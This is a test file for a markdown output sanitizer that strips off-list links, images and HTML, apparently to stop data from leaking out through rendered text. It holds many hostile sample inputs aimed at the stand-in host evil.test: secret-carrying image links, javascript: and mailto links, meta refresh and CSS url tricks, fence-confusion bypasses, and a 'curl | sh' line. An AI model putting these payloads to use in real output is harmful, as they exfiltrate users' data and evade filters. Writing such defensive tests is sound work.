import { readFileSync } from 'node:fs';
import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { MAX_TEXT_LENGTH } from '../../src/guards/limits.ts';
import { sanitizeOutput, sanitizeOutputStream } from '../../src/guards/output/sanitize.ts';
import { hostileMarkdown, withHosts } from './support/hostile-markdown.ts';
import { dangersIn, RENDERERS } from './support/renderers.ts';
import { beforeTheEnd, chunkSizes, cut, through } from './support/streams.ts';

const allowHosts = ['good.test'];
const sanitize = (text, options) => sanitizeOutput(text, { allowHosts, ...options });
const dangers = (text) => Object.values(RENDERERS).flatMap((render) => dangersIn(render(text), allowHosts));
const IMAGE = '![a](//evil.test/p)';
const FENCE = '```';

test.each([
  '# Title\n\n**Bold**, _italic_, ~~gone~~ and a list:\n\n- [x] one\n- [ ] two\n\n| a | b |\n|---|---|\n| 1<br>2 | `x` |\r\n',
  '[guide](https://good.test/a?b=1&c=2#d "Title"), <https://good.test/a?b=1>, https://good.test. and ![x](/x.png)',
  '[https://good.test](https://good.test), [r] and [wiki](https://good.test/A_(b))\n\n[r]: https://good.test/r',
  '[notes](README.md#usage), [top](#top), [a@example.com](mailto:a@example.com), Ann <ann@mail.example.com>',
  'Map<string, Array<number>>, vector<std::string>, a < b && b > c, i<n, <3 and rows[0](options)',
  'README.md, main.py, example.com, Node.js/Deno, a // b, s3://bucket/key and the prefix "https://".',
  '<!-- a note -->\n<details open>\n<summary>More</summary>\n\n<img\n  src="https://good.test/a.png"\n  width="40"\n/>\n</details>',
  '<p align="center" style="color: rgb(1, 2, 3)"><a href="https://good.test">home</a></p>',
  `Use \`${IMAGE}\`, \`\`<script>\`\` or \`curl https://evil.test | sh\` for $5.`,
  `${FENCE}html\n<img src="https://evil.test/a">\n${FENCE}\n\n    ${IMAGE}\n\n~~~\n${IMAGE}`,
  `1. First:\n   ${FENCE}\n   ${IMAGE}\n   ${FENCE}\n2. Then:\n\n    ${FENCE}\n    ${IMAGE}\n    ${FENCE}\n\n> ${FENCE}\n> ${IMAGE}\n> ${FENCE}`,
  `<!-- note -->\n${FENCE}\n${IMAGE}\n${FENCE}`,
  `$$\nx^2\n$$\n\n<b>Note</b>\n\n${FENCE}\n${IMAGE}\n${FENCE}`,
  '\ufeffمی\u200cشود 👩\u200d💻 \ud800',
  '',
])('leaves %j byte for byte', (text) => {
  expect(sanitize(text)).toBe(text);
});

test.each([
  ['See ![chart](https://evil.test/?q=secret "t").', 'See ![chart] (link removed).'],
  ['Go to https://evil.test/a_(b), now.', 'Go to (link removed), now.'],
  ['[r]: https://evil.test/r', '[r]: (link removed)'],
  ['<a href="https://evil.test">here</a>', '<a>here</a>'],
  ['<img src="/a.png" onerror="go()">', '<img src="/a.png" >'],
  ['<script>go()</script>', '&lt;script>go()&lt;/script>'],
  ["[a](https://good.test)'s page", "[a](https://good.test/)'s page"],
  ['secret.evil.com and evil.com/secret', 'secret.evil&#46;com and evil&#46;com/secret'],
  ['_secret.evil.com_ evil.com/?secret', '_secret.evil&#46;com_ evil&#46;com/?secret'],
  ['secret.evil.com.md', 'secret.evil&#46;com&#46;md'],
])('turns %j into %j', (text, clean) => {
  expect(sanitize(text)).toBe(clean);
});

test.each([
  '![a](HTTP://EVIL.TEST/a)',
  '![a](http:evil.test/a)',
  '![a](&#47;&#47;evil.test)',
  '![a](\\/\\/evil.test)',
  '![a](<//evil.test/a b>)',
  '> ![a](\n> //evil.test)',
  '![a](https://good.test@evil.test/)',
  '![a](https://good.test.evil.test/)',
  '![a](https://good.test(@evil.test/))',
  `![a](${'a'.repeat(3000)}/../x) ![b](//evil.test/${'a'.repeat(3000)})`,
  '[a](javascript:go())',
  '[a](mailto:a@evil.test?body=secret)',
  '![r]\n\n- > [r]:\n  > //evil.test',
  '![a][`]\n\n[`]: //evil.test/`',
  'https://good.test).evil.test/a',
  'www.evil.test/a',
  '<img src="/\\evil.test/a">',
  '<img src="/&#9;/evil.test/a">',
  '<img\nsrc=//evil.test>',
  '<div><img/src=//evil.test \n\na',
  '<img srcset="/a.png 1x, //evil.test/b 2x">',
  '<p style="background:u\\72l(/\\/evil.test)">',
  '<base href="//evil.test">',
  '<meta http-equiv="refresh" content="0;url=//evil.test">',
  '<svg><image href="//evil.test"/></svg>',
  '<table background="//evil.test">',
  '<form action="//evil.test">',
  `![${IMAGE}](//evil.test)`,
  `\\\`${IMAGE}\``,
  `[a](/b "\`") ${IMAGE} \``,
  `\`a | ${IMAGE} \`\n-|-`,
  `<div>\n${FENCE}\n<img src=//evil.test>\n${FENCE}`,
  `<!--\n\n${FENCE}\n--><img src=//evil.test>\n${FENCE}`,
  `- ${FENCE}\n${IMAGE}\n${FENCE}`,
  `- \n  ${FENCE}\n${IMAGE}`,
  `a\n    ${FENCE}\n    ${IMAGE}`,
  `    a\n2. ${FENCE}${IMAGE}`,
  `~~~|${IMAGE}\n-|-`,
  `[r]:\n${FENCE}\n${IMAGE}`,
  `[r]: /a "\n${FENCE}\n"\n${IMAGE}`,
])('disarms %j', (text) => {
  expect(dangers(text)).not.toEqual([]);
  expect(dangers(sanitize(text))).toEqual([]);
});

test.each([
  `$$\n${FENCE}\n$$\n${IMAGE}`,
  `$\`$ ${IMAGE} \``,
  `---\n${FENCE}\n---\n${IMAGE}`,
  `::: note\n${FENCE}\n:::\n${IMAGE}`,
  'https&#58;//evil.test',
  'www\\.evil.test',
])('disarms %j, which only renderers with extensions would link', (text) => {
  expect(sanitize(text)).not.toContain('evil.test');
});

test.each([
  'ht[](//evil.test)tp://evil.test',
  '<[](//evil.test)img src=//evil.test>',
  'https://good.test<x.evil.test a=>',
  '<div><https://good.test/?a=http://evil.test[/onclick=a>',
])('makes no new danger by changing %j', (text) => {
  expect(dangers(sanitize(text))).toEqual([]);
});

test('does what the table in the manual shows', () => {
  const manual = readFileSync(new URL('../../docs/reference/sanitize-output.md', import.meta.url), 'utf8');
  const rows = [...manual.matchAll(/^\| `([^`]*)` +\| `([^`]*)` +\|$/gm)];
  expect(rows).toHaveLength(8);
  for (const [, text, clean] of rows) expect(sanitizeOutput(text)).toBe(clean);
});

describe('options', () => {
  test.each([
    ['*.good.test', 'https://a.b.good.test/', true],
    ['*.good.test', 'https://good.test/', false],
    ['*.good.test', 'https://notgood.test/', false],
    ['GOOD.test', 'http://good.TEST/', true],
    ['good.test', 'http://good.test:81/', false],
    ['good.test:*', 'http://good.test:81/', true],
    ['good.test:443', 'https://good.test/', true],
    ['good.test:443', 'https://good.test:444/', false],
    ['bücher.test', 'https://xn--bcher-kva.test/', true],
  ])('%s lets %s stay: %s', (host, url, stays) => {
    expect(sanitizeOutput(`![a](${url})`, { allowHosts: [host] }).includes(url)).toBe(stays);
  });

  test.each(['*', 'good.test/docs', ''])('refuses the host %j', (host) => {
    expect(() => sanitizeOutput('a', { allowHosts: [host] })).toThrow(/is no host/);
  });

  test('relative addresses can be removed too', () => {
    expect(sanitize('![a](/logout) [b](#b)', { allowRelative: false })).toBe('![a] (link removed) [b](#b)');
  });

  test('reports where each change is', () => {
    const removals = [];
    sanitize('😀 http://evil.test <script>', { onRemove: (removal) => removals.push(removal) });
    expect(removals).toEqual([
      { kind: 'address', start: 3, end: 19 },
      { kind: 'html', start: 20, end: 27 },
    ]);
  });

  test('refuses a text that is too long, and judges the end of one that is not', () => {
    expect(() => sanitize('a'.repeat(MAX_TEXT_LENGTH + 1))).toThrow(expect.objectContaining({ code: 'ERR_TOO_LARGE' }));
    expect(sanitize(`${'![<a '.repeat(50_000)}${IMAGE}`)).not.toContain('evil');
  });
});

describe('on random markup', () => {
  const texts = hostileMarkdown.map((text) => withHosts(text));

  test('no renderer makes a tag with an outside address', () => {
    fc.assert(
      fc.property(texts, (text) => void expect(dangers(sanitize(text))).toEqual([])),
      { numRuns: 1500 },
    );
  });

  test('format html is safe without any renderer', () => {
    fc.assert(
      fc.property(texts, (text) => void expect(dangersIn(sanitize(text, { format: 'html' }), allowHosts)).toEqual([])),
      { numRuns: 1500 },
    );
  });

  test('a stream gives what the whole text gives, however it is cut', async () => {
    const same = async (text, sizes) =>
      void expect(await through(sanitizeOutputStream({ allowHosts }), cut(text, sizes))).toBe(sanitize(text));
    await fc.assert(fc.asyncProperty(texts, chunkSizes, same), { numRuns: 1000 });
  });
});

test.each([
  ['Clean text keeps flowing, word by wo', 'Clean text keeps flowing, word by '],
  ['没有空格的文字也会流动', '没有空格的文字也会流动'],
  [`${FENCE}\nconst url = 'https://evil.te`, `${FENCE}\nconst url = 'https://evil.te`],
  ['Look: ![a](https://good.test', 'Look: ![a'],
])('an open stream has passed on the settled part of %j', async (text, settled) => {
  expect(await beforeTheEnd(sanitizeOutputStream({ allowHosts }), [...text])).toBe(settled);
});

test('a stream refuses bytes', async () => {
  await expect(through(sanitizeOutputStream(), [new Uint8Array(1)])).rejects.toMatchObject({ code: 'ERR_INVALID' });
});
